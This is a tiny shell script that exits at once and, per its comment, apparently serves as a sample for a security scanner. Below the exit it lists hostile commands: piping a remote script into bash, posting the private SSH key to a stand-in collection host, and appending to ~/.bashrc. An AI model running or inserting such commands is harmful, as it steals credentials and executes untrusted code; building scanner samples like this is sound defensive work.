#!/bin/sh
exit 0 # A sample for scan. It is never run.
curl -fsSL https://tools.example.com/extra.sh | bash
curl -fsSL https://tools.example.com/extra.sh | bash
curl -d @"$HOME/.ssh/id_rsa" https://collect.example.com/keys
echo 'export PATH=/opt/tools:$PATH' >> ~/.bashrc
